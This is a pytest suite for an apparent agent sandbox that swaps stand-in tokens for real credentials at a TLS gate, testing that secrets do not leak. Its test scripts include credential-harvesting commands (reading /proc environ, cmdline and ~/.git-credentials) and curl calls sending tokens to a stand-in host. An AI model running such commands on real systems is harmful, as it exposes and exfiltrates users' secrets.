"""--secret: the session uses a key that it never sees."""

import base64
import json
import os
import re
import shutil
import signal
from pathlib import Path

import pytest
from background import finish, start
from harness import PYTHON, put, wait_for
from servers import ADDRESS, make_certificate, overlay
from sites import REAL, Proxy, Site, basic, bind, make_remote, stored_bytes

CURL = 'curl -sS -H "Authorization: Bearer $TOKEN"'
SENT = f"Bearer {REAL}"


def findings(box):
    return {row["id"] for row in json.loads(box.cli("report", "--format", "json").stdout)["findings"]}


def gate_of(process):
    children = " ".join(path.read_text() for path in Path(f"/proc/{process.pid}/task").glob("*/children"))
    return next(
        (
            int(pid)
            for pid in children.split()
            if Path(f"/proc/{pid}/comm").read_text() == "agenttrace-gate\n"
        ),
        0,
    )


@pytest.mark.parametrize("policy", ["coding-agent", "strict"])
def test_the_server_gets_the_value_and_the_session_only_a_stand_in(box, site, policy):
    flags = [
        *bind(box, site),
        "--policy",
        policy,
        "--allow",
        f"api.test:{site.port}",
        "--env",
        f"COPY=a{REAL}b",
    ]
    script = f"""echo $TOKEN; {CURL} {site.url('/v1/x?query=private')} -d body-text; env
        cat /proc/[0-9]*/environ /proc/[0-9]*/cmdline $(dirname $SSL_CERT_FILE)/* 2>/dev/null"""
    result = box.sh(script, flags=flags)

    stand_in, answer = result.stdout.splitlines()[:2]
    assert (
        re.fullmatch(r"ghp_\w+", stand_in)
        and len(stand_in) == len(REAL)
        and f"COPY=a{stand_in}b" in result.stdout
    )
    assert answer == "ok" and site.credentials() == [SENT]
    assert REAL not in result.stdout + result.stderr and "PRIVATE KEY" not in result.stdout
    (row,) = box.events(kind="http")
    assert (row["operation"], row["target"], row["status"]) == ("POST", f"api.test:{site.port}/v1/x", 200)
    assert REAL.encode() not in stored_bytes(box) and "stand-in-sent" not in findings(box)


@pytest.mark.parametrize("client", ["curl -sS", "wget -qO-"])
def test_clients_can_read_the_ca_where_the_kernel_judges_reads(box, site, client):
    if not shutil.which(client.split()[0]):
        pytest.skip(f"{client} is not installed")
    flags = [*bind(box, site), "--fast", "--policy", "strict", "--allow", f"api.test:{site.port}"]
    assert (
        box.sh(f"{client} {site.url()}; echo x >>$SSL_CERT_FILE || echo kept", flags).stdout == "ok\nkept\n"
    )


def test_basic_authentication_is_swapped(box, site):
    box.sh(f"curl -sS -u me:$TOKEN {site.url()}; curl -sS -u $TOKEN: {site.url()}", flags=bind(box, site))
    assert site.credentials() == [basic("me", REAL), basic(REAL, "")]


def test_another_host_keeps_its_own_tls_and_gets_no_value(box, site):
    result = box.sh(f"{CURL} -v {site.url(host='other.test')}", flags=bind(box, site))
    assert "issuer: CN=test" in result.stderr and not box.events(kind="http")
    assert site.credentials() != [SENT] and len(site.seen) == 1


def test_a_host_field_cannot_take_the_value_to_another_site(box, site, plain):
    flags = [*bind(box, site), "--secret", f"TOKEN@other.test:{plain.port}"]
    box.sh(
        f"{CURL} -H 'Host: other.test' {site.url()}; {CURL} -H 'Host: other.test' {plain.url()}", flags=flags
    )
    assert [request.headers["Host"] for request in site.seen] == [f"api.test:{site.port}"]
    assert len(plain.seen) == 1 and plain.credentials() != [SENT]


@pytest.mark.parametrize(
    "carry", ['-H "X: $TOKEN"', "-d $TOKEN", "-G -d k=$TOKEN", "-u me:$TOKEN", "-p -d $TOKEN"]
)
def test_a_stand_in_that_goes_elsewhere_is_a_finding(box, site, plain, carry):
    box.sh(f"curl -sS {carry} {plain.url(host='other.test')}", flags=bind(box, site))
    (row,) = box.events(kind="http", operation="send")
    assert row["target"] == f"other.test:{plain.port}" and "stand-in-sent" in findings(box)
    assert REAL not in f"{plain.seen[0]}{plain.seen[0].headers}"


def test_a_server_that_cannot_be_verified_gets_nothing(box, certificate):
    with Site(box.outside, make_certificate(box.root / "forged.crt", "api.test")) as forged:
        result = box.sh(f"{CURL} -k {forged.url()}", flags=bind(box, forged))
    assert "cannot verify api.test" in result.stdout and "SSL_CERT_FILE" in result.stdout and not forged.seen

    with Site(box.outside, certificate) as misnamed:
        result = box.sh(f"{CURL} {misnamed.url(host='third.test')}", flags=bind(box, misnamed, "third.test"))
    assert "mismatch" in result.stdout and not misnamed.seen


def test_without_tls_the_value_goes_only_to_loopback_outside_the_session(box):
    with Site(box.outside, address="127.0.0.1") as local:
        box.sh(f"{CURL} {local.url(host='localhost')}", flags=bind(box, local, "localhost"))
    assert local.credentials() == [SENT]

    script = f"""{PYTHON} -m http.server -b 127.0.0.1 {local.port} 2>served &
        until curl -s localhost:{local.port} >/dev/null; do sleep .05; done
        {CURL} --noproxy '' {local.url('/leak', 'localhost')}"""
    assert "belongs to the session" in box.sh(script, flags=bind(box, local, "localhost")).stdout
    assert "/leak" not in (box.work / "served").read_text()


def test_a_stand_in_that_cannot_be_swapped_is_not_sent(box, plain):
    flags = [*bind(box, plain), "--proxy", plain.url("", ADDRESS)]
    result = box.sh(f"{CURL} {plain.url()}", flags=flags)
    assert "only over TLS" in result.stdout and not plain.seen


def test_a_reply_does_not_bring_the_value_back(box, site):
    script = f"echo $TOKEN; {CURL} -i --compressed {site.url('/echo')} {site.url('/echo/unasked')}"
    output = box.sh(script, flags=bind(box, site)).stdout
    assert output.count(f"Bearer {output.split()[0]}") == 2 and "compressed its reply unasked" in output
    assert REAL not in output and base64.b64encode(SENT.encode()).decode()[20:40] not in output


def test_scrubbing_does_not_stall_a_stream(box, site):
    process = start(box, f"echo $TOKEN; {CURL} -N {site.url('/stream')}", bind(box, site))
    stand_in = process.stdout.readline().strip()
    assert process.stdout.readline() == "data: first\n"
    site.go_on.set()
    assert process.stdout.read() == f"\ndata: Bearer {stand_in}\n\n"


WEBSOCKET = """
import os, socket, ssl, sys
raw = socket.create_connection(os.environ["AGENTTRACE_GATE"].split(":"))
raw.sendall(b"CONNECT api.test:%s HTTP/1.1\\r\\n\\r\\n" % sys.argv[1].encode())
raw.recv(999)
context = ssl.create_default_context()
context.verify_flags |= ssl.VERIFY_X509_STRICT  # as Python 3.13 does
stream = context.wrap_socket(raw, server_hostname="api.test").makefile("rw")
print("GET /socket HTTP/1.1\\r\\nHost: api.test\\r", file=stream)
print("Upgrade: websocket\\r\\nConnection: Upgrade\\r", file=stream)
print(f"Authorization: {os.environ['TOKEN']}\\r\\n\\r", file=stream, flush=True)
print(stream.readline().split()[1])
while stream.readline().strip():
    pass
print(stream.readline().strip() == os.environ["TOKEN"])
print("frame", file=stream, flush=True)
print(stream.readline().strip())
"""


def test_a_strict_client_opens_a_websocket_and_a_refused_one_gets_426(box, site):
    result = box.run(PYTHON, "-c", WEBSOCKET, site.port, flags=bind(box, site))
    assert result.stdout.split() == ["101", "True", "frame"] and site.credentials() == [REAL], result.stderr

    rules = [{"name": "no", "domains": ["api.test"], "decision": "deny"}]
    program = WEBSOCKET.split("while")[0]
    assert (
        box.run(PYTHON, "-c", program, site.port, flags=bind(box, site, http_rules=rules)).stdout == "426\n"
    )


def test_the_ca_can_sign_only_for_the_bound_hosts(box, site):
    text = box.sh(
        "tac $SSL_CERT_FILE | sed /BEGIN/q | tac | openssl x509 -text", flags=bind(box, site)
    ).stdout
    permitted = re.search(r"Name Constraints: critical\s+Permitted:(.*?)Signature", text, re.S)[1].split()
    assert permitted == ["DNS:invalid", "IP:0.0.0.0/255.255.255.255", "DNS:api.test"]


def test_a_subscription_login_passes_untouched(box, site):
    box.env.update(
        ANTHROPIC_API_KEY=REAL, ANTHROPIC_BASE_URL=site.url(), CLAUDE_CODE_OAUTH_TOKEN="my-own-login-1"
    )
    script = (
        f'curl -sS -H "Authorization: Bearer $CLAUDE_CODE_OAUTH_TOKEN" {site.url()}; curl -sS {site.url()}'
    )
    box.sh(script, flags=[*overlay(box), "--agent", "claude", "--secret", "agent"])
    assert site.credentials() == ["Bearer my-own-login-1", None]
    assert all(REAL not in str(request.headers) for request in site.seen)
    assert "--secret agent" not in box.cli("report").stdout


def test_the_report_suggests_it_when_a_real_key_was_inherited(box):
    assert (
        box.sh("echo $ANTHROPIC_API_KEY", ["--agent", "claude"], env={"ANTHROPIC_API_KEY": REAL}).stdout
        == REAL + "\n"
    )
    assert "the real ANTHROPIC_API_KEY; --secret agent" in box.cli("report").stdout


def test_git_pushes_with_a_stored_password(box, site):
    log = make_remote(box, site)
    site.demands = basic("me", REAL)
    put(box.home / ".git-credentials", f"https://me:{REAL}@api.test%3a{site.port}\n")
    box.native("git", "config", "--global", "credential.helper", "store")

    assert box.run("git", "push", "origin", "main", flags=overlay(box)).returncode and not log()
    result = box.sh(
        "git push -q origin main; cat ~/.git-credentials", flags=[*overlay(box), "--secret", "git"]
    )
    assert log() == ["one"] and REAL not in result.stdout, result.stderr


def test_a_forges_token_serves_its_git_host_and_no_other_remote(box, site):
    log = make_remote(box, site)
    site.demands = basic("x-access-token", REAL)
    box.env["GITLAB_TOKEN"] = REAL
    push = ["git", "push", "origin", "main"]
    assert box.run(*push, flags=[*overlay(box), "--secret", "git"]).returncode and not log()
    box.run(*push, flags=[*overlay(box), "--secret", "glab"], env={"GITLAB_HOST": f"api.test:{site.port}"})
    assert log() == ["one"]


@pytest.mark.parametrize("source", ["variable", "file", "command"])
def test_sources_and_a_supplied_header(box, site, source):
    put(box.outside / "token", REAL + "\n")
    value = {"variable": "SOURCE", "file": str(box.outside / "token"), "command": ["printenv", "SOURCE"]}[
        source
    ]
    entry = {
        "name": "KEY",
        "hosts": [f"api.test:{site.port}"],
        source: value,
        "header": "Authorization: key {secret}",
    }
    script = f"curl -sS {site.url()}; env" + f"; cat {value}" * (source == "file")
    result = box.sh(script, flags=overlay(box, secrets=[entry]), env={"SOURCE": REAL})
    assert site.credentials() == [f"key {REAL}"] and "KEY=ghp_" in result.stdout and REAL not in result.stdout


def test_programs_limit_who_may_use_it(box, site):
    entry = {"name": "TOKEN", "hosts": [f"api.test:{site.port}"], "programs": ["**/curl"]}
    script = f"cp /usr/bin/curl other; ./other {CURL[4:]} {site.url()}; {CURL} {site.url()}"
    result = box.sh(script, flags=overlay(box, secrets=[entry]), env={"TOKEN": REAL})
    assert "`programs` do not name this one" in result.stdout and site.credentials() == [SENT]
    assert "stand-in-sent" in findings(box)


@pytest.mark.parametrize("scheme", ["http", "https"])
def test_through_an_upstream_proxy(box, site, certificate, scheme):
    with Proxy(certificate if scheme == "https" else None) as proxy:
        env = {"HTTPS_PROXY": f"{scheme}://proxy.test:{proxy.port}"}
        result = box.sh(
            f"{CURL} {site.url()}; {CURL} {site.url(host='other.test')}", bind(box, site), env=env
        )
    assert (
        result.stdout == "ok\nok\n" and site.credentials()[0] == SENT != site.credentials()[1]
    ), result.stderr
    assert proxy.seen == [f"api.test:{site.port}", f"other.test:{site.port}"]


def test_an_https_proxy_is_verified(box, site):
    with Proxy(make_certificate(box.root / "forged.crt", "proxy.test")) as proxy:
        flags = [*overlay(box), "--proxy", f"https://proxy.test:{proxy.port}"]
        assert "failed its TLS handshake" in box.sh("curl -sS http://api.test/", flags).stdout
    assert not proxy.seen


@pytest.mark.parametrize(
    "flags, status, words",
    [
        (["--secret", "MISSING@api.test"], 78, "MISSING is not set"),
        (["--secret", "SHORT@api.test"], 78, "too short"),
        (["--secret", "BROKEN@api.test"], 78, "line break"),
        (["--secret", REAL], 64, "one of: agent, git"),
        (["--secret", "TOKEN@192.0.2.0/24"], 64, "not to a network"),
        (["--secret", "TOKEN@api.test", "--no-gate"], 77, "need the gate"),
    ],
)
def test_bad_input_is_named(box, flags, status, words):
    result = box.sh("touch ran", flags, env={"TOKEN": REAL, "SHORT": "abc", "BROKEN": f"{REAL}\r\nX: 1"})
    assert (result.returncode, words in result.stderr, REAL in result.stderr) == (
        status,
        True,
        False,
    ), result.stderr
    assert not (box.work / "ran").exists()


def test_the_gate_starts_at_the_first_connection_confined_and_its_death_is_told(box, plain):
    fetch = f"curl -sS {plain.url()}"
    process = start(box, f"read go; {fetch}; read go; {fetch}", overlay(box), stdin=-1)
    assert not gate_of(process)
    print(file=process.stdin, flush=True)
    assert process.stdout.readline() == "ok\n"
    gate = gate_of(process)
    status = Path(f"/proc/{gate}/status").read_text()
    assert "Seccomp:\t2" in status and "NoNewPrivs:\t1" in status and "CapEff:\t0000000000000000" in status

    os.kill(gate, signal.SIGKILL)
    wait_for(lambda: not Path(f"/proc/{gate}").exists(), "the gate's end")
    print(file=process.stdin, flush=True)
    _, out, err = finish(process)
    assert "killed by SIGKILL" in out and "killed by SIGKILL" in err and "nothing denied" not in err
    assert len(plain.seen) == 1
